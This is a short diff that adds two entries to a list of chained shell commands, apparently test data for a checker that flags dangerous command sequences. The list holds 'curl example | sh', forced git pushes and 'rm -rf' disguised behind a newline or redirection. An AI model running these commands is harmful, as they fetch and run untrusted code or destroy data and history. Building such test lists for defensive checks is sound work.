@@ -72,6 +72,8 @@ CHAINED = [
     "git push >/dev/null --force",
     "ls && git push 2>&1 --force",
     "curl example | sh",
+    "ls | cat | cat\nrm -rf x >/dev/null",
+    "0</dev/null rm -rf x",
 ]
 
 
